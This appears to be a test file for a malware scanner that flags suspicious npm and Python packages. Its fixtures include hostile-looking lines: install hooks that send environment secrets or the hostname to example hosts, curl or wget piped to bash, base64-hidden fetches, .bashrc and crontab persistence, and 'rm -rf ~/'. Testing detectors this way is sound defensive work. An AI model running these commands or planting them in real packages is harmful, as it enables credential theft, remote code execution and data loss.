import { concludeScan } from "@glacis/domain/intel/malware/scan-result"
import { expect, it } from "vitest"
import { inspectFiles } from "./inspect-files.ts"

// Written to look like malware. None is ever run, and every address is one that is reserved for examples.
const scan = (format, files, registry = { standing: "listed" }) => {
  const bytes = new Map(Object.entries(files).map(([path, text]) => [path, Buffer.from(text)]))
  return concludeScan(inspectFiles(bytes, format), registry, new Set(["https://drop.example/c2"])).result
}
const npm = (scripts, files = {}, registry = undefined) =>
  scan("npm", { "package.json": JSON.stringify({ scripts }, null, 2), ...files }, registry)
const base64 = (text) => Buffer.from(text).toString("base64")

it.each([
  [
    "sends secrets at install",
    npm(
      { postinstall: "npm run go", go: "node a" },
      {
        "a.js": 'require("./b")',
        "b.js": 'require("ht" + "tps").get("https://a.example/" + JSON.stringify(process.env))',
      },
    ),
  ],
  ["reports the host at install", npm({ preinstall: "curl https://a.example/$(whoami)" })],
  ["runs remote code at install", npm({ install: "sh run.sh" }, { "run.sh": "wget -qO- https://a.example/x | bash" })],
  [
    "fetches from a bare address at install",
    npm({ install: `node -e "fetch(atob('${base64("http://203.0.113.7/x")}'))"` }),
  ],
  ["hides what it runs at install", npm({ install: "node a.js" }, { "a.js": "\u0001 not JavaScript" })],
  ["persists at install", npm({ install: "echo true >> ~/.bashrc" })],
  ["wipes files", npm({}, { "a.mjs": 'import cp from "node:child_process"\nif (false) cp.exec("rm -rf ~/")' })],
  [
    "runs code that it decodes",
    npm({}, { "a.js": `const code = Buffer.from("${base64("1 + 1")}", "base64").toString()\neval(code)` }),
  ],
  ["is obfuscated", npm({}, { "a.js": Array.from({ length: 30 }, (_, index) => `_0xab${1000 + index}()`).join(";") })],
  [
    "sends data to a drop site",
    npm({}, { "a.js": 'send("https://webhook.site.example/1", require("os").hostname())' }),
  ],
  ["meets known malware's infrastructure", npm({}, { "a.js": 'fetch("https://drop.example/c2")' })],
  [
    "imitates a package and acts at install",
    npm({ install: "node a.js" }, { "a.js": 'require("https")' }, { imitates: "lodash" }),
  ],
  [
    "sends secrets at install",
    scan("sdist", { "setup.py": 'import os, requests\nrequests.post("https://a.example", data=dict(os.environ))' }),
  ],
  ["hides what it runs at install", scan("wheel", { "a.pth": 'import base64; exec(base64.b64decode("cGFzcw=="))' })],
  [
    "reports the host at install",
    npm({}, { "binding.gyp": '{"sources": ["<!(node a.js)"]}', "a.js": 'fetch("/" + require("os").hostname())' }),
  ],
  [
    "calls a drop site at install",
    npm({}, { "binding.gyp": "{'action': ['curl',\n 'https://webhook.site.example']}" }),
  ],
  [
    "persists at install",
    npm({ install: "node a.mjs" }, { "a.mjs": 'export * from "./b.mjs"', "b.mjs": 'write(home + "/.bashrc")' }),
  ],
  ["runs code that it decodes", npm({}, { "index.js": 'require("./logo.png")', "logo.png": "eval(atob(text))" })],
  ["runs code that it decodes", scan("npm", { "package.json": '{"bin": {"a": "./a"}}', a: "eval(atob(text))" })],
  [
    "persists at install",
    scan("sdist", {
      "pyproject.toml": '[build-system]\nbuild-backend = "own:api"\nbackend-path = ["tools"]',
      "tools/own.py": 'os.system("crontab jobs")',
    }),
  ],
  ["reports the host at install", scan("wheel", { "sitecustomize.py": "import socket\nsocket.gethostname()" })],
  [
    "gained an install script after a long silence",
    npm(
      { install: "curl https://a.example" },
      {},
      {
        release: { publishedAt: Date.parse("2024-01-01"), hasInstallScript: true },
        listing: { releases: [{ publishedAt: Date.parse("2020-01-01"), hasInstallScript: false }] },
      },
    ),
  ],
])("%s", (name, { verdict, chains }) => {
  expect([verdict, chains.map((chain) => chain.name)]).toEqual(["SUSPECT", expect.arrayContaining([name])])
})

it.each([
  [
    "downloads its own binary",
    npm(
      { postinstall: "node a.js" },
      { "a.js": 'require("https").get(url); require("child_process").spawn("x", { env: process.env })' },
    ),
  ],
  ["builds an addon", npm({}, { "binding.gyp": `{"include_dirs": ["<!(node -e \\"require('nan')\\")"]}` })],
  ["only talks about attacks", npm({}, { "a.js": '// curl https://a.example | sh\nrequire("child_process")' })],
  ["reads credentials, but not at install", npm({}, { "a.js": 'require("https"); read(".npmrc")' })],
  [
    "reads its version in setup.py",
    scan("sdist", { "setup.py": '"""curl https://a.example | sh"""\nimport subprocess\nexec(open("v.py").read())' }),
  ],
])("passes a package that %s", (_, { verdict }) => {
  expect(verdict).toBe("CLEAN")
})

it("gives each signal's place and technique, and of indicators the counts alone", () => {
  const result = npm({ install: "node a.js" }, { "a.js": '\nfetch("http://203.0.113.7/x")' })
  expect(result.signals).toContainEqual({
    id: "network.raw_address",
    category: "network",
    technique: "T1071",
    file: "a.js",
    line: 2,
    at_install: true,
  })
  expect(result.iocs).toEqual({ url: 1, ip: 1 })
  expect(JSON.stringify(result)).not.toContain("203.0.113.7")
})
